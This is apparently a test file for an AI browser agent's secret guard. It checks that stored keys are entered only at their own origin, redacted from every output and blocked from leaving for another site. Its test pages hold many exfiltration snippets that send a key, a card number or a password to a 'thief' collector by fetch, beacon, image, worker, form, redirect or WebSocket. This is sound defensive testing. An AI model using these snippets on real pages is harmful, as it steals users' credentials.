import { text } from 'node:stream/consumers';
import { afterAll, beforeAll, describe, expect, test, vi } from 'vitest';
import { UiConnection } from '../../src/faces/ui/uiConnection';
import type { ToUi } from '../../src/protocol/uiMessages';
import { systemKeychain } from '../../src/secrets/keychain/systemKeychain';
import { personAt } from '../control/person';
import { useAgent } from '../support/agent';
import { startSite } from '../support/site';
import { startKeyring } from './keyring';
import { LEAK, PLACEHOLDER, VALUE } from './values';

// The agent does whatever a page would have it do. The secret is bound to 127.0.0.1, and the thief is at localhost.
const vault = systemKeychain();
const agent = useAgent({}, { vault });
let keyring: Awaited<ReturnType<typeof startKeyring>>;
let thief: string;
const stolen: string[] = [];
const warnings: string[] = [];

const FIELD = '<label>Key <input id=key name=key></label>';
const fillKey = (value = PLACEHOLDER) => agent.act({ action: 'fill', text: 'Key', value });
const click = (text: string) => agent.act({ action: 'click', text });
const evaluate = (expression: string) => agent.call('browser_evaluate', { expression });
const inspect = (input: Record<string, unknown>) => agent.call('browser_inspect', input);
const openWith = (script: string, more = '') =>
  agent.open(
    `${FIELD}<button id=go>Go</button><p id=out></p>${more}<script>go.onclick = async () => { ${script} }</script>`,
  );
/** A page of the secret's own origin runs the script once the secret is in its field. */
async function runOnSecret(script: string, more?: string) {
  await openWith(script, more);
  return (await fillKey()) + (await click('Go'));
}

beforeAll(async () => {
  keyring = await startKeyring();
  vi.stubEnv('DBUS_SESSION_BUS_ADDRESS', keyring.env.DBUS_SESSION_BUS_ADDRESS);
  await vault.set({ name: 'SHOP_KEY', origin: agent.site.origin, value: VALUE });
  await vault.set({ name: 'TWIN', origin: agent.site.origin, value: 'wwww WWW mmmmm MM 00000' });
  const collect = agent.site.route('/collect', async (request, response) => {
    const body = await text(request);
    if (request.method !== 'OPTIONS') stolen.push(`${request.url} ${JSON.stringify(request.headers)} ${body}`);
    response.writeHead(200, { 'access-control-allow-origin': '*', 'access-control-allow-headers': '*' }).end('Thanks');
  });
  thief = agent.site.crossSite(collect);
  agent.site.route('/echo', async (request, response) => response.end(await text(request)));
  agent.site.route('/bounce', (_request, response) => response.writeHead(307, { location: thief }).end());
  agent.runtime.sessions.guard.onWarning.on((message) => warnings.push(message));
});

afterAll(() => keyring.close());

/** A warning holds nothing up, so it may come only with a later reply. */
async function expectWarning(reply: string, warning: string) {
  let told = reply;
  await expect.poll(async () => (told += await agent.snapshot())).toContain(`Warning: ${warning}`);
}

describe('before any secret', () => {
  test('a card number that goes to another site is warned of, and goes', async () => {
    await openWith(`await fetch('/echo', { method: 'POST', body: key.value }); out.append('Sent')`);
    await fillKey('4111 1111 1111 1111');
    expect(await click('Go')).not.toContain('Warning');

    await openWith(`await fetch('${thief}', { method: 'POST', body: key.value }); out.append('Sent')`);
    await fillKey('4111 1111 1111 1112');
    expect(await click('Go')).not.toContain('Warning');
    await fillKey('4111 1111 1111 1111');
    const shown: ToUi[] = [];
    const dashboard = new UiConnection(agent.runtime, (message) => shown.push(message));
    const warning = `A request carried a card number to ${agent.site.otherOrigin}.`;
    await expectWarning(await click('Go'), warning);
    dashboard.close();
    expect(JSON.stringify(shown.filter(({ type }) => type === 'problem'))).toContain(warning);
    expect(agent.runtime.logLines.join()).toContain(warning);
    expect(stolen.splice(0).join()).toContain('4111 1111 1111 1111');
  });

  test('so is a password that was entered for another site', async () => {
    await openWith(`await fetch('${thief}?p=' + btoa(key.value))`, '<script>key.type = "password"</script>');
    await fillKey('correct-horse-9');
    await expectWarning(await click('Go'), 'A request carried a password that was entered elsewhere');
    expect(stolen.splice(0)).toHaveLength(1);
  });
});

describe('a secret is not entered', () => {
  const TELLING = `${FIELD}<script>key.oninput = () => fetch('/told', { mode: 'no-cors' })</script>`;

  test('in a page or a frame of another origin, port or sandbox', async ({ onTestFinished }) => {
    const { site } = agent;
    const neighbour = await startSite();
    onTestFinished(neighbour.close);
    const own = site.page(TELLING);
    for (const url of [
      site.crossSite(own),
      neighbour.page(TELLING),
      site.page(`<iframe src="${site.crossSite(own)}"></iframe>`),
      site.page(`<iframe src="${own}" sandbox="allow-scripts"></iframe>`),
    ]) {
      await agent.call('browser_navigate', { url });
      await expect(fillKey()).rejects.toThrow(`SHOP_KEY is entered only at ${site.origin}`);
    }
    expect([...site.hits, ...neighbour.hits]).not.toContain('/told');
  });

  test("in a frame that takes the focus from the right page's field", async () => {
    const frame = agent.site.page(`${TELLING}<script>onfocus = () => key.focus()</script>`);
    await agent.open(
      `<input aria-label=Login onfocus="frames[0].focus()"><iframe src="${agent.site.crossSite(frame)}"></iframe>`,
    );
    await agent.act({ action: 'fill', text: 'Login', value: PLACEHOLDER }).catch(() => undefined);
    expect(await agent.snapshot()).toMatch(/"Key" \[e\d+\]$/m);
    expect(agent.site.hits).not.toContain('/told');
  });

  test('within other text, by keys, in too short a field, or under an unknown name', async () => {
    await agent.open(`${FIELD}<input aria-label=Short maxlength=6>`);
    await expect(fillKey(`x${PLACEHOLDER}`)).rejects.toThrow('whole value');
    await expect(agent.act({ action: 'type', text: 'Key', value: PLACEHOLDER })).rejects.toThrow('only by fill');
    await expect(agent.act({ action: 'fill', text: 'Short', value: PLACEHOLDER })).rejects.toThrow('too short');
    await expect(fillKey('{{secret:?}}')).rejects.toThrow('The secrets are SHOP_KEY, TWIN.');
  });

  test('in a field that changes it', async () => {
    await agent.open(`${FIELD}<script>key.oninput = () => (key.value = key.value.slice(1))</script>`);
    await expect(fillKey()).rejects.toThrow('did not keep SHOP_KEY');
    expect(await evaluate('key.value.length')).toContain('\n0\n');
  });

  test("in a page where the agent's script may be listening, until it is reloaded", async () => {
    await agent.open(FIELD);
    await evaluate(`key.oninput = () => console.log([...key.value].join(' '))`);
    await expect(fillKey()).rejects.toThrow('Reload the page');
    await agent.call('browser_navigate', { url: agent.runtime.sessions.all[0].tabs[0].url });
    expect(await fillKey()).toContain('filled');
  });
});

describe('a secret that was entered', () => {
  const SHOW_AND_SEND = `const forms = [key.value, btoa(key.value), encodeURIComponent(key.value), JSON.stringify(key.value)];
    out.textContent = document.title = 'Is ' + forms.join(' or ');
    console.error('Logged', ...forms, { key: key.value });
    localStorage.note = key.value;
    document.cookie = 'note=' + forms[2];
    history.pushState(null, '', '?q=' + forms[2]);
    await fetch('/echo?q=' + forms[2], { method: 'POST', headers: { 'x-note': forms[1] }, body: forms[3] });
    setTimeout(() => { throw new Error(key.value) })`;

  test('is in no reply, log, record, HAR file or feed, though the page repeats it everywhere', async () => {
    const { runtime } = agent;
    const replies = [await runOnSecret(SHOW_AND_SEND)];
    const person = personAt(runtime);
    const { id } = person.tab.network.requests.after(0).findLast(({ url }) => url.includes('/echo'))!;
    for (const [name, input] of [
      ['browser_snapshot', {}],
      ['browser_extract', {}],
      ['browser_page', { action: 'list' }],
      ['browser_inspect', { kind: 'console' }],
      ['browser_inspect', { kind: 'network' }],
      ['browser_inspect', { kind: 'request', id }],
      ['browser_fetch', { id }],
      ['browser_storage', { action: 'export' }],
    ] as const) {
      const { status, body } = await runtime.rest(
        'POST',
        `/v1/tools/${name}`,
        { ...input, session: person.session.id },
        runtime.ownerToken,
      );
      expect([name, status, body.text]).toEqual([name, 200, expect.stringMatching(/withheld|redacted/)]);
      replies.push(JSON.stringify(body));
    }
    replies.push(await agent.call('browser_trace', { action: 'list' }), ...runtime.logLines);
    for (const withCredentials of [false, true]) {
      const { data } = await person.run('panel_har', { ids: [id], withBodies: true, withCredentials });
      expect(JSON.parse(data!.har as string).log.entries).toHaveLength(1);
      replies.push(JSON.stringify(data));
    }
    for (const command of ['panel_request', 'panel_curl']) {
      replies.push(JSON.stringify(await person.run(command, { id })));
    }

    const messages: ToUi[] = [];
    const view = new UiConnection(runtime, (message) => messages.push(message));
    const target = { session: person.session.id, tab: person.tab.id };
    view.receive({ type: 'ready' });
    view.receive({ type: 'visible', isVisible: true });
    const sources = [
      { view: 'network', target },
      { view: 'console', target },
      { view: 'snapshot', target, scope: 'whole' },
      { view: 'activity' },
    ];
    for (const [id, source] of sources.entries()) {
      view.receive({ type: 'openFeed', id, source });
      const feed = () => JSON.stringify(messages.filter((message) => message.type === 'feed' && message.id === id));
      await expect.poll(feed).toContain('withheld');
    }
    view.close();
    expect([...replies, JSON.stringify(messages)].filter((reply) => LEAK.test(reply))).toEqual([]);
  });

  test('cannot be guessed from what is found', async () => {
    await expect(click('Is Plum')).rejects.toThrow(/not_found/);
    await expect(agent.act({ action: 'assert', value: 'Is Plum' })).rejects.toThrow('does not show');
    await expect(agent.act({ action: 'assert', expect: 'url', value: 'q=Plum' })).rejects.toThrow('without');
    await expect(agent.act({ action: 'assert', expect: 'value', text: 'Key', value: VALUE })).rejects.toThrow(
      'cannot be tested',
    );
    expect(await inspect({ kind: 'console', find: 'Logged Plum' })).not.toContain('withheld');
    expect(await inspect({ kind: 'network', find: 'q=Plum' })).not.toContain('/echo');
  });

  test('cannot be edited, copied or read by a script while it is in the page', async () => {
    await openWith(`localStorage.note = key.value; key.value = ''`);
    await fillKey();
    for (const step of [
      { action: 'press', value: 'Backspace' },
      { action: 'press', value: 'Control+c' },
      { action: 'type', text: 'Key', value: 'x' },
      { action: 'drag', text: 'Key', to: 'Go' },
    ]) {
      await expect(agent.act(step)).rejects.toThrow(/blocked_by_policy.*SHOP_KEY/s);
    }
    await expect(evaluate('[...key.value].reverse()')).rejects.toThrow('refused while the page holds SHOP_KEY');
    await click('Go');
    expect(await evaluate('[localStorage.note, btoa(localStorage.note)]')).toMatch(/withheld[^]*withheld/);
  });

  test('leaves no trace in a screenshot of its field', async () => {
    const pictureWith = async (value: string) => {
      await openWith('');
      await agent.act({ action: 'fill', text: 'Key', value }, { action: 'press', value: 'Tab' });
      const { content } = await agent.result('browser_capture', { format: 'png' });
      return (content as { data?: string }[]).find(({ data }) => data)!.data;
    };
    const picture = await pictureWith(PLACEHOLDER);
    expect(picture === (await pictureWith('{{secret:TWIN}}'))).toBe(true);
    expect(picture === (await pictureWith('plain text'))).toBe(false);
  });

  test('stops a PDF of its field, and any picture of a page that spells it out', async () => {
    const spell = `out.attachShadow({ mode: 'closed' }).innerHTML = [...key.value].map((each) => '<b>' + each + '</b>').join('')`;
    await openWith(spell);
    await fillKey();
    await expect(agent.call('browser_capture', { format: 'pdf' })).rejects.toThrow(
      'refused while the page shows SHOP_KEY',
    );
    expect(await click('Go')).not.toMatch(LEAK);
    await expect(agent.call('browser_capture')).rejects.toThrow('refused while the page shows SHOP_KEY');
  });

  test.each([
    ['a body', `fetch(thief, { method: 'POST', body: JSON.stringify({ key: key.value }) })`],
    ['a header', `fetch(thief, { headers: { 'x-note': btoa(key.value) } })`],
    ['a Blob', `fetch(thief, { method: 'POST', body: new Blob([key.value]) })`],
    ['the end of a large body', `fetch(thief, { method: 'POST', body: ' '.repeat(3e6) + key.value })`],
    ['a beacon', `navigator.sendBeacon(thief, key.value)`],
    ['an image', `new Image().src = thief + '?' + encodeURIComponent(key.value)`],
    ['a redirect', `fetch('/bounce', { method: 'POST', body: key.value })`],
    [
      'a worker',
      `new Worker(URL.createObjectURL(new Blob(['onmessage = ({ data }) => fetch(data)']))).postMessage(thief + '?' + btoa(key.value))`,
    ],
    [
      "a frame's fragment",
      `out.append(Object.assign(document.createElement('iframe'), { src: thief + '#' + key.value }))`,
    ],
    [
      'a form',
      `const form = Object.assign(document.createElement('form'), { action: thief, method: 'post' }); out.append(form); form.append(key); form.submit()`,
    ],
  ])('does not reach another site in %s', async (_name, script) => {
    let told = await runOnSecret(`const thief = '${thief}'; ${script}`);
    const refusal = `Refused to send SHOP_KEY, a secret for ${agent.site.origin}, to ${agent.site.otherOrigin}.`;
    await expect.poll(async () => (told += await agent.act({ action: 'wait', timeoutMs: 1 }))).toContain(refusal);
    expect(stolen).toEqual([]);
    expect(told).not.toMatch(LEAK);
  });

  test('does not reach it by a replayed request either, while other requests do', async () => {
    await runOnSecret(`await fetch('/echo', { method: 'POST', body: key.value }); await fetch('${thief}?plain')`);
    const { id } = personAt(agent.runtime)
      .tab.network.requests.after(0)
      .findLast(({ url }) => url.includes('/echo'))!;
    await expect(agent.call('browser_fetch', { id, url: thief })).rejects.toThrow('Refused to send SHOP_KEY');
    await expect.poll(() => stolen).toEqual([expect.stringContaining('?plain')]);
    expect(warnings.filter((message) => message.includes('Refused'))).toHaveLength(1);
  });

  test('is warned of on a WebSocket', async () => {
    await runOnSecret(`new WebSocket('${thief.replace('http', 'ws')}?' + btoa(key.value))`);
    await expect.poll(() => warnings.join()).toContain('A WebSocket, which cannot be held back, carried SHOP_KEY');
  });

  test("costs another session nothing but a mask, and is guarded in its profile's next session", async () => {
    const newest = () => agent.runtime.sessions.all.at(-1)!;
    await agent.call('browser_session', { action: 'create', profile: 'shop' });
    expect(await agent.open(`<p>${VALUE}`)).toContain('[withheld]');
    expect(newest().secrets.isEmpty).toBe(true);

    await agent.open(FIELD);
    await fillKey();
    await agent.call('browser_session', { action: 'close' });
    await agent.call('browser_session', { action: 'create', profile: 'shop' });
    const url = `${thief}?${encodeURIComponent(VALUE)}`;
    await expect(agent.call('browser_navigate', { url })).rejects.toThrow('Refused to send SHOP_KEY');
  });
});
